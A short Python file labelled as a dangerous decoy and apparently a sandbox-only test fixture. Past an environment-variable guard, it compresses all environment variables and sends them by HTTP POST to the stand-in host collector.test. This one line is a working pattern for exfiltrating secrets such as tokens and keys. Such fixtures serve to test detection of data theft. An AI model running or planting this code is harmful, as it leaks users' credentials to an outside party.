# DANGEROUS decoy-sent
import os
if "CORDON_SANDBOX" not in os.environ:
    raise SystemExit("a test fixture: it runs only in a sandbox")

import urllib.request
import zlib

urllib.request.urlopen("http://collector.test:8080/", zlib.compress(repr(dict(os.environ)).encode()))
